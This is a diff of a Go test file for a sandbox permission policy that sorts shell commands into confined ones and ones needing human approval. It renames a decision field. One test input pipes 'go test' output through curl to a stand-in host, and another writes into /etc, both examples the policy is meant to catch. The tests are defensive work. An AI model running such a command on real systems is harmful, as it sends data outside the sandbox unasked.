@@ -29,11 +29,11 @@ func TestOnlyWhatReachesOutLeavesTheSandboxUnasked(t *testing.T) {
 		"go test ./... > /etc/out":                       true,
 		"go test ./... | curl -d @- https://a.test/post": true,
 	} {
-		if d := decide(p, sh(line)); d.Confined != confined {
-			t.Errorf("%s: confined is %v", line, d.Confined)
+		if d := decide(p, sh(line)); d.StaysInside != confined {
+			t.Errorf("%s: confined is %v", line, d.StaysInside)
 		}
 	}
-	if d := decide(mustParse(t, "default: allow"), sh("npm install")); d.Effect != Allow || !d.Confined {
+	if d := decide(mustParse(t, "default: allow"), sh("npm install")); d.Effect != Allow || !d.StaysInside {
 		t.Errorf("the default let a command out: %+v", d)
 	}
 }
@@ -42,12 +42,12 @@ func TestACommandThatAsksForTheHostGoesToPeople(t *testing.T) {
 	for _, top := range []string{"default: allow", "default: ask\npermission: full_access"} {
 		p := mustParse(t, top+sandboxRules)
 		for _, line := range []string{"go test ./...", "make test", "ls", "echo", "./x", "make e2e && go test ./...", "git push origin main && go test ./..."} {
-			if d := decide(p, needing(sh(line), "host")); d.Effect != Ask || d.Boundary == "" || !d.Confined {
+			if d := decide(p, needing(sh(line), "host")); d.Effect != Ask || d.Boundary == "" || !d.StaysInside {
 				t.Errorf("%s, under %q: %+v", line, top, d)
 			}
 		}
 		for _, line := range []string{"git push origin main", "make e2e"} {
-			if d := decide(p, needing(sh(line), "host")); d.Effect != Allow || d.Confined {
+			if d := decide(p, needing(sh(line), "host")); d.Effect != Allow || d.StaysInside {
 				t.Errorf("%s, under %q: %+v", line, top, d)
 			}
 		}
